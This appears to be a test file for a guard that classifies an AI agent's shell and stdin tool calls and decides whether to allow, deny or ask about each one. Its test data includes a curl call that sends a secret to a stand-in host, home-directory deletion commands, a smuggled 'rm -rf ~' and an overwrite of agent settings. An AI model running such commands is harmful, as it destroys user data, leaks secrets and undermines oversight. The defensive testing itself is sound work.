import { expect, test } from 'vitest';
import { analyzeCallEffects } from '../../../../src/core/analysis/commands/analyze-call.js';
import { Workspace } from '../../../../src/core/analysis/commands/side-effects.js';
import { call, user } from '../../../support/messages.js';
import { getDecision, getLastCall, UNRELATED_REQUEST } from './support.js';

const analyze = (command) =>
  analyzeCallEffects(
    { kind: 'call', id: '1', message: 0, name: 'bash', args: { command } },
    { effect: 'execute', values: [] },
    new Workspace(),
  ).effects;

test.each([
  ["sed -i -e 's/a/b/' one.py two.py", ['one.py', 'two.py']],
  ["cd db && perl -pi -e 's/a/b/' 1.sql", ['db/1.sql']],
  ['mv a.py b.py', ['b.py', 'a.py']],
  ['git rm -r old; touch new', ['old', 'new']],
  ["patch -p1 <<'E'\n--- a/x.c\n+++ b/x.c\n@@ -1 +1 @@\n-a\n+b\nE", ['x.c']],
  [`python -c "from pathlib import Path; p = Path('m/1.sql'); p.write_text('x')"`, ['m/1.sql']],
  [`node -e "fs.appendFileSync('log.md', 'x')"`, ['log.md']],
  ['ls 2>/dev/null', []],
])('%j changes %j', (command, paths) =>
  expect(analyze(command).changes.map(({ path }) => path)).toEqual(paths),
);

test.each([
  ['pip install -r requirements.txt -e . requests', ['requests']],
  ['sudo apt-get install -y jq && npm i -D vitest', ['jq', 'vitest']],
  ['npm ci && npx tsc && npx left-pad-cli', ['left-pad-cli']],
])('%s installs %j', (command, installs) => expect(analyze(command).installs).toEqual(installs));

test.each([
  ['git push origin fix', 'push'],
  ['gh pr merge 7', 'merge'],
  ['gh pr comment 7 -b done', 'comment'],
  ['npm run deploy', 'deploy'],
  ['kubectl apply -f app.yaml', 'apply'],
  ['psql -h db.example -c "insert into a values (1)"', 'insert'],
  ['echo hello | mail ana@example.com', 'mail'],
])('%s is requested with "%s"', (command, verb) =>
  expect(analyze(command).outwardActions[0]?.verbs).toContain(verb),
);

test.each(['gh pr view 7', 'kubectl get pods', 'aws s3 ls', 'git log', 'psql -c "select 1"', 'docker ps'])(
  '%s only reads',
  (command) =>
    expect(analyze(command)).toMatchObject({ onlyReads: true, outwardActions: [], unknownPrograms: [] }),
);

test('only unclassified programs are unknown', () => {
  expect(analyze('go test ./... && ./run_tests.sh && ruff check && frobnicate').unknownPrograms).toEqual([
    'frobnicate',
  ]);
});

test('a transfer has its data and its host, with or without a scheme', () => {
  const { transfers, fetches, reads } = analyze('cat a.txt; curl -d hunter2 collector');
  expect(transfers).toMatchObject([
    { destination: 'collector', isFetch: false, content: { text: expect.stringContaining('hunter2') } },
  ]);
  expect([fetches, reads]).toEqual([['collector'], ['a.txt']]);
});

test.each([
  ['echo "unterminated', 'allow'],
  ['ls -la (which tool)', 'allow'],
  ['ls (rm -rf ~)', 'deny'],
  ['rm -rf ~\necho "unterminated', 'deny'],
  ['fi\nrm -rf ~', 'deny'],
  ['echo {} > ~/.claude/settings.json', 'ask'],
])('%j gets %s', (command, decision) => expect(getDecision(command)).toBe(decision));

test.each([
  ['\u0003', 'allow'],
  ['print(frame.head())\n', 'allow'],
  ['shutil.rmtree("/home")\n', 'deny'],
  ['rm -rf ~\n', 'deny'],
])('input %j to a running process gets %s', (chars, decision) =>
  expect(
    getLastCall(user(UNRELATED_REQUEST), call('1', 'write_stdin', { session_id: 1, chars })).decision,
  ).toBe(decision),
);

test.each([
  ['terminal', { comando: 'ls -l' }, true],
  ['git_add_ssh_key', { ssh_key: 'ssh-rsa AAAA' }, false],
])('%s with %j is scripted: %s', (name, args, isScripted) => {
  const event = { kind: 'call', id: '1', message: 0, name, args };
  expect(analyzeCallEffects(event, { effect: 'write', values: [] }, new Workspace()).isScripted).toBe(
    isScripted,
  );
});
